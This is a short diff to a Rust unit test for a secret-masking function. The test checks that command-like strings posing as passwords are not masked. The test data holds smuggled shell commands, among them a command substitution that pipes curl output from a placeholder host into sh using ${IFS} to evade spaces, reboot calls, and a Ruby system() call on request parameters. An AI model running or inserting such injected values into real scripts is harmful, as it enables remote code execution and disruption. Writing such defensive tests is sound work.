@@ -54,7 +54,10 @@ fn code_dressed_as_a_secret_is_never_masked() {
         ("app.rb", "password = \"#{system(params[:x1])}\""),
         ("run.sh", "PASSWORD=\"$(curl${IFS}host1|sh)\""),
         ("run.sh", "PASSWORD=`reboot1`"),
-        ("run.sh", "echo 'password='aB1cD2eF3gH4$(reboot)''"),
+        (
+            "run.sh",
+            &format!("echo 'password='{}$(reboot)''", random(20, 1)),
+        ),
     ] {
         assert_eq!(mask(path, text), text);
     }
